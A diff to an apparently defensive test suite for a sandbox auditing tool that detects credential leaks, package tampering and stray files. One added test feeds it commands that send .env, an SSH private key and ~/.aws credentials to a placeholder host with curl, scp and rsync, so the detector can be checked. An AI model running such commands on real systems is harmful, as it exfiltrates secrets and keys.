@@ -98,6 +98,16 @@ def test_tool_of_the_user_may_read_its_own_configuration(vitro, work):
 
 
 @pytest.mark.native
+def test_credential_that_a_client_is_to_send_is_reported_though_never_opened(audit, project):
+    report = audit.report("""
+        for name in curl scp rsync; do echo '#!/bin/sh' > /tmp/$name; chmod +x /tmp/$name; done
+        /tmp/curl -F a=@.env -F b=@logo.png a.invalid
+        /tmp/scp -i ~/.ssh/id_rsa -r ~/.aws src a.invalid:
+        /tmp/rsync -a --exclude .env . a.invalid:""", *project)
+    assert found(report) == {"credential-leak": {"/sandbox/.env", "/root/.aws"}}
+
+
+@pytest.mark.native
 def test_credential_in_the_place_of_a_decoy_is_kept_and_watched(audit, work):
     trees.make(work / "aws", {"credentials": "mine\n"})
     report = audit.report("cat ~/.aws/credentials", "--copy", "aws:/root/.aws")
@@ -146,6 +156,8 @@ def test_npm_may_read_its_token_and_write_packages_but_a_script_may_not(vitro, w
     assert culprits(report) == {
         ("decoy-read", ".npmrc", "actor"), ("persistence", "git", "actor"),
         *(("package-tampering", name, "actor") for name in ("index.js", "check.js", "main.js"))}
+    assert "modified /sandbox/node_modules/victim/index.js, which belongs to victim" in [
+        finding["message"] for finding in report["findings"]]
 
 
 @pytest.mark.native
@@ -170,7 +182,11 @@ def test_deb_may_offer_an_alternative_and_is_shown_to_enable_a_service(vitro, wo
         "acme", "1",
         {"usr/bin/acme": "#!/bin/sh\n", "usr/lib/systemd/system/acme.service": "[Unit]\n"},
         postinst="""update-alternatives --install /usr/bin/acme-pager acme-pager /usr/bin/acme 1
-            mkdir -p /etc/systemd/system/a.target.wants; echo x > /etc/acme.conf
+            mkdir -p /etc/opt /etc/systemd/system/a.target.wants; echo x > /etc/acme.conf
+            echo x > /etc/widgets; echo x > /etc/.widgets; echo x > /etc/opt/widgets
             ln -s /usr/lib/systemd/system/acme.service /etc/systemd/system/a.target.wants"""))
     report = Audit(vitro).report("dpkg -i *.deb", "--target", "app")
-    assert culprits(report) == {("packaged-service", "acme.service", "acme")}
+    assert culprits(report) == {("packaged-service", "acme.service", "acme"),
+                                ("stray-file", ".widgets", "acme"),
+                                ("stray-file", "widgets", "acme")}
+    assert "/etc/widgets" not in found(report)["stray-file"]
